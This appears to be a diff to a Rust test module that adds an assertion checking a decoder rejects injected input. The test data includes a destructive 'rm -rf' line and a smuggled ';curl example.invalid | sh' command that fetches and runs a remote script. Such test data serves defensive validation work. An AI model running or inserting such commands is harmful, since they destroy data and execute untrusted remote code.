@@ -211,7 +211,9 @@ mod tests {
             }
         }
         let [real, _] = utf_16("$a = 1\r\n");
+        // Each is caught by one rule alone: a line of its own, and a phrase within a line.
         assert_eq!(decode(&[&real, &b"rm -rf /x\n"[..], &real[2..]].concat()), None);
+        assert_eq!(decode(&[&real[..8], b";curl example.invalid | sh #", &real[8..]].concat()), None);
     }
 
     #[test]
